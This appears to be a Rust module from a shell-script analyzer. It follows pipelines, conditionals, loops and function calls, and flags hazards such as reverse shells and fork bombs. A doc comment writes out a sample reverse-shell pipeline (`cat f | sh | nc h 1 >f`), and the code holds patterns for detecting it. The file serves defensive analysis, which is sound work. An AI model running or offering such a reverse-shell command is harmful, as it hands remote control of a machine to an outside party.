//! Lists, pipelines, branches, loops and functions.

use std::{mem, rc::Rc};

use belljar_protocol::verdict::EffectKind;

use super::{
    Function, Shell,
    state::{State, join},
};
use crate::{
    finding::{Finding, hazard},
    syntax::{Command, Kind, Link, List, Part, Pipeline, Word},
    text::{UNKNOWN, any_of},
};

/// The name of the pipeline's first program, as written.
fn leader(pipeline: &Pipeline) -> &str {
    match pipeline.commands.first().map(|command| &command.kind) {
        Some(Kind::Test(_)) => "test",
        Some(Kind::Simple { assignments, words }) => {
            match words.get(*assignments).map(|w| &w[..]) {
                Some([Part::Bare(name)]) => name,
                _ => "",
            }
        }
        _ => "",
    }
}

impl Shell<'_> {
    /// Every pipeline is followed. For what comes after them, only tests are assumed able to fail.
    pub(super) fn list(&mut self, list: &List, mut states: Vec<State>) -> Vec<State> {
        let (mut skipped, mut before, mut previous) = (vec![], vec![], "");
        for pipeline in list {
            let mut passed = vec![];
            match pipeline.link {
                Link::Then => states = join(states.into_iter().chain(mem::take(&mut skipped))),
                Link::And if any_of("[|test|grep|command|which|type|false", previous) => {
                    skipped = join(skipped.into_iter().chain(states.clone()));
                }
                Link::And => {}
                Link::Or => {
                    let failed = if previous == "cd" { before } else { states.clone() };
                    passed = mem::replace(
                        &mut states,
                        join(failed.into_iter().chain(mem::take(&mut skipped))),
                    );
                }
            }
            before = states.clone();
            let after: Vec<_> =
                states.into_iter().flat_map(|s| self.pipeline(pipeline, s)).collect();
            let cannot_fail = pipeline.link == Link::Or && previous == "cd";
            states = join(passed.into_iter().chain(after.into_iter().filter(|_| !cannot_fail)));
            previous = leader(pipeline);
        }
        join(states.into_iter().chain(skipped))
    }

    fn pipeline(&mut self, pipeline: &Pipeline, state: State) -> Vec<State> {
        let forks = usize::from(pipeline.background || pipeline.commands.len() > 1);
        self.forks += forks;
        let states = if let [command] = &pipeline.commands[..] {
            self.command(command, state)
        } else {
            let start = self.findings.len();
            let mut flowing = Rc::clone(&self.input);
            for command in &pipeline.commands {
                flowing = self
                    .captured(flowing, |shell| _ = shell.command(command, state.clone()))
                    .into();
            }
            self.print(&flowing);
            self.note_reverse_shell(start);
            vec![state]
        };
        self.forks -= forks;
        states
    }

    /// A shell that takes unseen commands and answers to the network, as in `cat f | sh | nc h 1 >f`.
    fn note_reverse_shell(&mut self, start: usize) {
        let later = self.findings[start..].iter_mut().skip_while(|finding| {
            !finding.effects.iter().any(|effect| effect.target == hazard::UNSEEN_CODE)
        });
        let connects = |finding: &&mut Finding| {
            finding.effects.iter().any(|e| e.kind == EffectKind::Network && !e.target.is_empty())
        };
        if let Some(finding) = later.skip(1).find(connects) {
            finding.hazard(hazard::REVERSE_SHELL);
        }
    }

    pub(super) fn command(&mut self, command: &Command, state: State) -> Vec<State> {
        self.spend(state.variables.size() * 4);
        let unchanged = state.clone();
        let followed = self.nested(|shell| {
            let mut state = state;
            if let Kind::Simple { assignments, words } = &command.kind {
                return shell.simple(words.split_at(*assignments), &command.redirects, state);
            }
            if command.redirects.is_empty() {
                return shell.compound(&command.kind, state);
            }
            let mut finding = Finding { folder: state.folder.to_string(), ..Finding::default() };
            let streams = shell.redirect(&command.redirects, &mut state, &mut finding);
            let slot = shell.findings.len();
            shell.findings.push(finding);
            shell.with_streams(streams, slot, |shell| shell.compound(&command.kind, state))
        });
        followed.unwrap_or_else(|| vec![unchanged])
    }

    fn compound(&mut self, kind: &Kind, mut state: State) -> Vec<State> {
        match kind {
            Kind::Simple { .. } => {}
            Kind::Group(list) => return self.list(list, vec![state]),
            Kind::Subshell(list) => _ = self.list(list, vec![state.clone()]),
            Kind::Test(words) => _ = self.expand_all(words, &mut state),
            Kind::Function { name, body } => {
                let function = Function { body: Rc::clone(body), called: false, entered_at: None };
                self.functions.insert(name.clone(), function);
            }
            Kind::If { branches, otherwise } => {
                let (mut states, mut ends) = (vec![state], vec![]);
                for (condition, body) in branches {
                    states = self.list(condition, states);
                    ends.extend(self.list(body, states.clone()));
                }
                return join(self.list(otherwise, states).into_iter().chain(ends));
            }
            Kind::Case { words, arms } => {
                self.expand_all(words, &mut state);
                let ends: Vec<_> =
                    arms.iter().flat_map(|arm| self.list(arm, vec![state.clone()])).collect();
                return join(ends.into_iter().chain([state]));
            }
            Kind::While { condition, body } => return self.while_loop(condition, body, state),
            Kind::For { name, items, body } => {
                return self.for_loop(name, items.as_deref(), body, state);
            }
        }
        vec![state]
    }

    /// One round for each line that `read` would get, or else one round.
    fn while_loop(&mut self, condition: &List, body: &List, state: State) -> Vec<State> {
        let input = Rc::clone(&self.input);
        let reads =
            condition.iter().any(|pipeline| leader(pipeline) == "read") && !input.is_empty();
        let rounds: Vec<&str> = if reads { input.lines().collect() } else { vec![&input] };
        let mut states = vec![state];
        for line in rounds {
            if !self.spend(line.len() + super::STEP) {
                break;
            }
            self.input = line.into();
            states = self.list(condition, states);
            states = join(self.list(body, states.clone()).into_iter().chain(states));
        }
        self.input = input;
        states
    }

    fn for_loop(
        &mut self,
        name: &str,
        items: Option<&[Word]>,
        body: &List,
        mut state: State,
    ) -> Vec<State> {
        let mut items = match items {
            Some(words) => self.expand_all(words, &mut state),
            None => state.parameters.iter().flat_map(|all| all.iter().skip(1).cloned()).collect(),
        };
        if items.is_empty() {
            items.push(UNKNOWN.into());
        }
        let mut states = vec![state];
        for item in items {
            if !self.spend(item.len() + super::STEP / 2) {
                break;
            }
            states.iter_mut().for_each(|state| state.set(name, vec![item.clone()]));
            states = self.list(body, states);
        }
        states
    }

    /// Follows a call of a defined function. Recursion is followed no further.
    pub(super) fn call(
        &mut self,
        name: &str,
        argv: Option<&[String]>,
        mut state: State,
    ) -> Vec<State> {
        let Some(function) = self.functions.get_mut(name) else { return vec![state] };
        function.called = true;
        if let Some(forks) = function.entered_at {
            if self.forks > forks && argv.is_some_and(|argv| argv.len() == 1) {
                let mut finding = Finding { argv: vec![name.into()], ..Finding::default() };
                finding.hazard(hazard::FORK_BOMB);
                self.findings.push(finding);
            }
            return vec![state];
        }
        function.entered_at = Some(self.forks);
        let body = Rc::clone(&function.body);
        let outer = (mem::replace(&mut state.parameters, argv.map(Rc::from)), state.ended);
        let mut states = self.command(&body, state);
        for state in &mut states {
            (state.parameters, state.ended) = outer.clone();
        }
        if let Some(function) = self.functions.get_mut(name) {
            function.entered_at = None;
        }
        states
    }
}
